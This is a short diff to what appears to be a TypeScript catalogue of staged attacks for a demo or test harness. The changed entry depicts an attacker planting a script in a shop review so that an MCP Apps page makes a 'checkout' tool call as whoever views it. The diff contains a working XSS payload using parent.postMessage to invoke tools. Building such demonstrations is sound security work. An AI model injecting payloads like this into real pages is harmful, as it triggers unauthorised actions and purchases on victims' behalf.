@@ -156,7 +156,8 @@ export const ATTACKS: Attack[] = [
     story:
       "The shop pastes reviews into its MCP Apps page. Mallory's review is a script, which would call tools as whoever opens the page.",
     async play(stage) {
-      const script = '<script>parent.postMessage({method:"tools/call",params:{name:"checkout"}},"*")</script>';
+      const script =
+        '<script>parent.postMessage({method:"tools/call",params:{name:"checkout"}},"*")</script>';
       const mallory = await stage.agent("mallory", "shop");
       await (await stage.agent("bob", "shop")).open(REVIEWS_PAGE);
       await mallory.call("write_review", { text: `Nice socks.${script}` });
